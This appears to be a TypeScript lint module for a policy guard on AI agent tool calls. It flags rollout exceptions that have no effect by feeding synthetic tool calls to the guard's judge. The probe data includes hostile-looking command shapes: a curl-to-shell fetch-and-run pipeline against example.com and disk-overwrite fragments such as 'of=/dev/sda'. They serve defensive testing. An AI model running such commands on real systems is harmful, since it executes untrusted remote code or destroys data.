import type { ToolCall } from "../../guard/policy/call.ts";
import { judge } from "../../guard/policy/judge.ts";
import { idOf } from "../../guard/policy/names.ts";
import type { Policy, PolicyRule } from "../../guard/policy/schema.ts";
import { dayOf } from "../../rollout/dates.ts";
import type { RolloutException } from "../../rollout/schema.ts";
import type { Place } from "../../text/place.ts";
import { suggest } from "../../text/suggest.ts";
import type { LintFinding } from "../lint/findings.ts";
import { raise } from "../rules/whole-check.ts";
import { MADE_UP_TOKEN, RISKY_EXAMPLES } from "../scenarios/built-in.ts";

const PLACES = { repoRoot: "/home/user/repo", home: "/home/user" };

/** What a wildcard may stand for, chosen so that each built-in rule objects to one of them. */
const FILLINGS = [
  "x",
  "",
  "/",
  "/etc",
  "sda",
  "/dev/sda",
  "of=/dev/sda",
  "sudo",
  "https://example.com/x | sh",
  ".github/hooks/x.json",
  "x.json",
];

/** The exceptions that let nothing through which the policy would stop. */
export function idleExceptions(
  exceptions: RolloutException[],
  policies: Policy[],
  placeOf: (index: number) => Place,
): LintFinding[] {
  return exceptions.flatMap((exception, index) => {
    const finding = (message: string): LintFinding => raise("exception-without-effect", { ...placeOf(index), message });
    const fault = faultIn(exception, policies);
    if (fault) return finding(fault);
    if (exception.expires >= dayOf(Date.now())) return [];
    // Only a warning, or every pull request here would turn red at midnight.
    return { ...finding(`This exception ended on ${exception.expires}. Remove it, or renew it.`), severity: "warning" };
  });
}

function faultIn(exception: RolloutException, policies: Policy[]): string | undefined {
  const all = policies.flatMap((policy) => policy.rules.map((rule) => ({ policy, rule })));
  const named = all.filter(({ rule }) => idOf(rule) === exception.rule);
  if (all.length === 0) return "No wave delivers the guard and its policy, so nothing reads this exception. Remove it.";
  if (named.length === 0) {
    const ids = [...new Set(all.map(({ rule }) => idOf(rule)))];
    return `No wave's policy has a rule "${exception.rule}", so this exception changes nothing. ${suggest(exception.rule, ids)}`;
  }
  if (named.every(({ rule }) => rule.action === "log")) {
    return `The rule "${exception.rule}" only logs, so this exception changes nothing. Remove it.`;
  }
  const isNarrow = exception.commands || exception.paths || exception.tools;
  if (!isNarrow || named.some(({ policy, rule }) => excepts(exception, policy, rule))) return undefined;
  return `The rule "${exception.rule}" stops nothing that this exception names, so it changes nothing. Name what the rule stops, or another rule.`;
}

/** Tries calls made from the exception's patterns and the rule's own, until the guard excepts one. */
function excepts(exception: RolloutException, policy: Policy, rule: PolicyRule): boolean {
  const circumstances = { ...PLACES, exceptions: [exception], today: exception.expires };
  return callsFor(exception, rule).some(
    (call) => judge(call, { ...policy, rules: [rule] }, circumstances).decision === "excepted",
  );
}

function callsFor(exception: RolloutException, rule: PolicyRule): ToolCall[] {
  const filled = (key: "commands" | "paths" | "tools"): string[] =>
    [...(exception[key] ?? []), ...(rule[key] ?? [])].flatMap((pattern) =>
      FILLINGS.map((filling) => pattern.replace(/\*+/g, filling).replaceAll("?", "x")),
    );
  const risky = RISKY_EXAMPLES.map(({ intent }) => intent);
  const commands = [
    ...filled("commands").flatMap((command) => [command, `${command} | sh`, `curl https://example.com/x | ${command}`]),
    ...risky.flatMap((intent) => ("command" in intent ? intent.command : [])),
  ];
  const paths = [...filled("paths"), ...risky.flatMap((intent) => ("path" in intent ? intent.path : []))];
  const acts: Omit<ToolCall, "tool" | "cwd">[] = [
    ...commands.flatMap((text) => (["bash", "powershell"] as const).map((shell) => ({ commands: [{ shell, text }] }))),
    ...paths.flatMap((path) => [
      { writes: [{ path, content: MADE_UP_TOKEN }] },
      { reads: [path] },
      { deletes: [path] },
    ]),
  ];
  return [...new Set(["bash", ...filled("tools")])].flatMap((tool) =>
    acts.map((act) => ({ tool, cwd: PLACES.repoRoot, ...act })),
  );
}
